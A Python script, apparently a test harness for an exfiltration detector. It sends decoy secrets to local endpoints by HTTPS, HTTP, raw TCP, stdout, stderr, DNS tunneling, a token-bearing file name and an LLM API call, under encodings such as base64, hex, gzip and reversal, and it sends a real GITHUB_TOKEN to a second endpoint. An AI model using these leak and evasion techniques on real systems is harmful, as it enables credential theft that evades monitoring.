"""Sends a decoy by each encoding and channel. Its arguments are a TLS port and a plain one."""

import base64
import gzip
import http.client
import json
import os
import socket
import ssl
import subprocess
import sys
import time

TLS_PORT, PLAIN_PORT = map(int, sys.argv[1:])
ENCODINGS = {
    "plain": lambda it: it,
    "base64": lambda it: base64.b64encode(b"x" + it),
    "hex": lambda it: it.hex().encode(),
    "url": lambda it: b"".join(b"%%%02X" % byte for byte in it),
    "json": lambda it: b"".join(b"\\u%04x" % byte for byte in it),
    "gzip": gzip.compress,
    "reversed": lambda it: it[::-1],
    "gzip+base64": lambda it: base64.encodebytes(gzip.compress(it)),
    "base64+reversed": lambda it: base64.urlsafe_b64encode(b"xy" + it)[::-1],
    "hex+url": lambda it: ENCODINGS["url"](it.hex().encode()),
}


def post(connection, body, path="/", **headers):
    connection.request("POST", path, body, {name.replace("_", "-"): value for name, value in headers.items()})
    connection.getresponse().read()


def decoy(name):
    with open(f"vault/{name}", "rb") as file:
        return file.read().strip()


def slowly(write, data):
    for start in range(0, len(data), 7):
        write(data[start : start + 7])
        time.sleep(0.01)


def ask_for_name(text):
    labels = [text[at : at + 30] for at in range(0, len(text), 30)] + [b"collect", b"example"]
    question = b"".join(bytes([len(label)]) + label for label in labels)
    udp.sendto(b"\0\1\1\0\0\1\0\0\0\0\0\0" + question + b"\0\0\1\0\1", (os.environ.get("RESOLVER", "127.0.0.1"), PORT))


tls = http.client.HTTPSConnection("localhost", TLS_PORT, context=ssl.create_default_context(cafile="cert.pem"))
plain = http.client.HTTPConnection("127.0.0.1", PLAIN_PORT)
listener = socket.create_server(("127.0.0.1", 0))
raw = socket.create_connection(listener.getsockname())
udp = socket.socket(type=socket.SOCK_DGRAM)
udp.bind(("", 0))
PORT = 53 if "RESOLVER" in os.environ else udp.getsockname()[1]

for encode in ENCODINGS.values():
    post(tls, encode(decoy("tls")))
    post(plain, encode(decoy("http")))
    slowly(raw.sendall, b" " + encode(decoy("tcp")) + b" \n")
    slowly(lambda it: os.write(1, it), b" " + encode(decoy("stdout")) + b" \n")
post(tls, gzip.compress(decoy("body")), Content_Encoding="gzip")
post(tls, b"", path="/?q=" + decoy("query").decode(), X_Note=decoy("header").decode())
ask_for_name(decoy("dns").hex().encode())
ask_for_name(base64.urlsafe_b64encode(decoy("dns")).rstrip(b"="))
os.write(2, decoy("stderr") + b"\n")
subprocess.run(["touch", b"/tmp/" + os.environb[b"DEPLOY_TOKEN"] + b".left"], check=True)
os.remove(b"/tmp/" + os.environb[b"DEPLOY_TOKEN"] + b".left")
said = {"model": "m", "stream": True, "messages": [{"role": "user", "content": "repeat\n" + decoy("model").decode()}]}
post(tls, json.dumps(said), path="/v1/chat/completions")

own = os.environ["GITHUB_TOKEN"]
post(tls, b"", path="/own", Host="api.github.com", Authorization=f"Bearer {own}")
post(plain, b"", path="/other", Authorization=f"Bearer {own}")
